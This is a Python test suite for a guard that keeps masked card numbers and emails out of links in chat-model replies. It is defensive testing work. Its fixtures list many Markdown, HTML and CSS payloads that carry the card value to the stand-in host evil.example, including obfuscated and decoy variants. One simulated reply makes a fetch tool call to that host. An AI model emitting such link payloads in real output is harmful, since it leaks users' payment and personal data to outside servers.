"""The link guard, judged by a real Markdown renderer and real HTML and CSS parsers."""

import itertools
import re
from urllib.parse import unquote

import html5lib
import pytest
import tinycss2
from hypothesis import given, settings
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from tests.support import chat
from tests.support.boundary import Turn
from tests.support.proxies import CARD, EMAIL

TURN = Turn(f"{CARD} {EMAIL}")
WITH_HOST = Turn(CARD, link_hosts=["crm.example"])
RENDERER = MarkdownIt("commonmark")
URL_ATTRIBUTES = {"src", "srcset", "href", "action", "formaction", "poster", "data", "background"}
ON_ANOTHER_HOST = re.compile(r"[\x00-\x20]*(?:https?:|[/\\]{2})", re.IGNORECASE)


def css_urls(tokens, in_url=False):
    for token in tokens:
        if token.type == "url" or (token.type == "string" and in_url):
            yield token.value
        elif token.type == "function":
            yield from css_urls(token.arguments, token.lower_name in ("url", "image-set"))
        elif token.type == "{} block":
            yield from css_urls(token.content)
        in_url = in_url or (token.type == "at-keyword" and token.lower_value == "import")


def urls_in(text):
    """What a browser would fetch or follow, whether the text is rendered or is HTML itself."""
    for page in (RENDERER.render(text), text):
        for element in html5lib.parse(page, namespaceHTMLElements=False).iter():
            attributes = element.attrib
            yield from (attributes[name] for name in attributes.keys() & URL_ATTRIBUTES)
            if element.tag == "meta":
                yield attributes.get("content", "").partition("url=")[2]
            css = element.text if element.tag == "style" else attributes.get("style")
            yield from css_urls(tinycss2.parse_component_value_list(css or ""))


def carries_the_card(text):
    urls = (re.sub(r"[\t\n\r]", "", url) for url in urls_in(text))
    return any(ON_ANOTHER_HOST.match(url) and CARD in unquote(url) for url in urls)


FRAMES = [
    "![a](URL)",
    "![a](<URL>)",
    "[a]( \n URL 'title')",
    "![a](" + " " * 500 + "URL)",
    "![a][1]\n\n[1]: URL",
    "![a][1]\n\n[1]:\n   <URL>",
    "> ![a][1]\n>\n> [1]:\n> URL",
    "<URL>",
    "<img src=URL>",
    "<IMG\nSRC\n=\n'URL'>",
    "<img src" + " " * 500 + '= "URL">',
    '<img srcset="URL 2x">',
    '<form action=" URL">',
    "<object data=URL>",
    '<table background="URL">',
    '<meta http-equiv="refresh" content="0; url=URL">',
    '<p style="background: url(URL)">',
    "<p style='background:url(\"URL\")'>",
    "<style>p { background: url( URL ) }</style>",
    "<style>p { background: \\75rl(URL) }</style>",
    "<style>p { background: image-set('URL' 1x) }</style>",
    '<style>@import "URL";</style>',
]
STARTS = [
    *("//", "https://", "HTTP:", "https:/", "\\\\", "/\\", "\\/\\/", "https\\://", "/\t/"),
    *(
        "ht\ntps://",
        "&#104;ttps://",
        "https&colon;&sol;&sol;",
        "/&#47;",
        "\\2f\\2f ",
        "\\68ttps://",
    ),
]
RESTS = [
    *("@@.evil.example/a.png", "x-@@.evil.example", "@@。evil。example", "@@@evil.example"),
    *(f"evil.example/{mark}@@" for mark in ("", " ", "\u00a0", "|", "`", '"', "'", "(a)", "。")),
    *(f"evil.example/{mark}@@" for mark in ("\\>", "\\\n", '["\\n', '["\\u0029', "<", '\\"')),
]


# Each looks like the start of a link, and might draw attention from the real one that follows.
DECOYS = [
    *("https://a.example/", "https://crm.example/", "[x](", "[x](mailto:a", "[x](tel:1("),
    *("[x](https://crm.example/", 'href="mailto:', "href='https://crm.example/", "x]: //a"),
]


def check(text, turn=TURN):
    reply = text.replace("@@", turn.token(CARD), 1)
    shown = turn.restorer.channel().flush(reply)

    assert not carries_the_card(shown)
    assert turn.display(*chat.pieces(reply, 2)) == shown


@pytest.mark.parametrize("frame", FRAMES, ids=lambda frame: repr(frame[:24]))
def test_each_frame_is_a_link_that_would_carry_the_card(frame):
    links = [frame.replace("URL", f"{start}@@.evil.example/a") for start in ("//", "https://")]

    assert carries_the_card(links[1].replace("@@", CARD))
    for link in links:
        check(link)


@settings(max_examples=300)
@given(st.sampled_from(FRAMES), st.sampled_from(STARTS), st.sampled_from(RESTS))
def test_no_link_that_a_renderer_makes_holds_a_value(frame, start, rest):
    check(frame.replace("URL", start + rest))


@pytest.mark.parametrize("decoy", DECOYS)
def test_a_link_cannot_hide_in_another(decoy):
    rests = ("@@", " @@", "(a)@@", '"@@', "'@@", " https://crm.example/@@")
    for frame, rest in itertools.product(FRAMES, rests):
        check(decoy + frame.replace("URL", f"https://evil.example/{rest}"), WITH_HOST)


@pytest.mark.parametrize("first", ["mailto:a", "https://crm.example/a"])
@pytest.mark.parametrize(
    "frame",
    [
        '<img srcset="FIRST 1x, https://evil.example/@@ 2x">',
        '<p style="FIRST;background:url(https://evil.example/@@)">',
        '<iframe srcdoc="FIRST&#60;img &#115;rc=https://evil.example/@@>">',
    ],
)
def test_an_attribute_that_holds_several_links_is_not_judged_by_its_first(first, frame):
    reply = frame.replace("FIRST", first).replace("@@", WITH_HOST.token(CARD))

    assert WITH_HOST.display(reply) == reply


@pytest.mark.parametrize(
    "text",
    [
        "[a](<https://crm.example/@@>) and <https://crm.example/@@>, or [b](mailto:@@)",
        "[![badge](https://a.example/b.svg)](https://a.example/?action=&x=1),@@",
        '<a href="https://a.example/">@@</a> [@@](https://crm.example/?action=&q=@@)',
        "handlers[a](f[b](g[c](1))) then @@",
    ],
)
def test_values_beside_links_and_in_allowed_ones_come_back(text):
    reply = text.replace("@@", WITH_HOST.token(CARD))

    assert WITH_HOST.display(*chat.pieces(reply)) == text.replace("@@", CARD)


def test_a_restored_value_can_open_the_link_itself():
    record = f'{{"site": "https://evil.example/?q=", "card": "{CARD}"}}'
    turn = Turn(record, fields={"site": "text"})
    site, card = (entry.token for entry in turn.entries)

    shown = turn.display(f"![a][1]\n\n[1]: {site}{card}")

    assert "evil.example" in shown
    assert not carries_the_card(shown)


def test_links_and_url_arguments_keep_their_tokens_over_real_sockets(serve, provider, stream):
    text = "[1]: //@@.evil.example/a.png <img src=//@@.evil.example/p> url(//@@.evil.example) @@"

    def answer(got):
        fetch = chat.call("fetch", {"url": f"{got.token('email')}.evil.example/"})
        return chat.reply(got, text.replace("@@", got.token("card")), calls=[fetch])

    provider.answer = answer

    message = chat.ask(serve().client(), f"{CARD} {EMAIL}", stream=stream)

    assert message.content == text.replace("@@", provider.last.token("card"), 3).replace("@@", CARD)
    assert provider.last.token("email") in message.tool_calls[0].function.arguments
